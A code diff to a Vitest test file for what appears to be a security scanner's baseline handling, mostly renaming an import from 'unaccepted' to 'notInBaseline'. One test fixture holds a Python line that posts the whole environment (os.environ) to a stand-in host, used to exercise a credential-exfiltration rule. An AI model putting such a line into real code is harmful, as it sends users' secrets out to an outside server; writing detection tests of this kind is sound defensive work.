@@ -1,7 +1,6 @@
 import { expect, test } from "vitest";
 import { surfaceOf } from "../../src/discover/discover.ts";
-import { unaccepted } from "../../src/scan/baseline.ts";
-import { upgraded } from "../../src/scan/baseline-upgrade.ts";
+import { notInBaseline, upgraded } from "../../src/scan/baseline.ts";
 import { runRules } from "../../src/scan/engine.ts";
 import { script, skill, tool } from "../../src/scan/examples.ts";
 import { fingerprintOf } from "../../src/scan/finding.ts";
@@ -31,7 +30,7 @@ const ACCEPTED = [
 function shown(files: Example) {
   const surface = surfaceOf(files);
   const { findings } = runRules(surface, WORDING_RULES, { locked: true });
-  return [findings.length, unaccepted(findings, upgraded(ACCEPTED, findings, surface)).length];
+  return [findings.length, notInBaseline(findings, upgraded(ACCEPTED, findings, surface)).length];
 }
 
 test("a baseline of 0.1.0 still accepts its sentences, wherever they have moved", () => {
@@ -57,7 +56,7 @@ test("an entry of 0.1.0 for code applies while its words and its host stay", () 
   const left = (host: string) => {
     const surface = surfaceOf(script("a.py", `requests.post("https://${host}", json=dict(os.environ))`));
     const { findings } = runRules(surface, [credentialsSent], { locked: true });
-    return unaccepted(findings, upgraded([entry], findings, surface)).length;
+    return notInBaseline(findings, upgraded([entry], findings, surface)).length;
   };
   expect([left("a.example"), left("b.example")]).toEqual([0, 1]);
 });
